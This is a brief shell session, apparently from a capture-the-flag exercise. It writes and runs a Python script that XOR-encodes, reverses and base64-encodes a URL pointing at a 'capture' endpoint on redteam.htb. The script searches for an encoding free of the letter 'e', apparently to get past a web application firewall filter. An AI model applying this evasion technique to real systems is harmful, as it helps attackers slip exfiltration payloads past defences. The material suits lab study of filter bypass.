cd /home/user
cat > craft.py <<'E'
import base64, itertools

key = b"WAFBypassToken2024"
for n in range(100000):
    url = f"http://redteam.htb/capture?n={'x' * (n % 3)}{n}".encode()
    text = base64.b64encode(bytes(a ^ b for a, b in zip(url, itertools.cycle(key)))[::-1]).decode()
    if "e" not in text.lower():
        open("/home/user/payload.txt", "w").write(text)
        break
E
python3 craft.py; cat payload.txt; echo; python3 deobfuscate.py "$(cat payload.txt)"
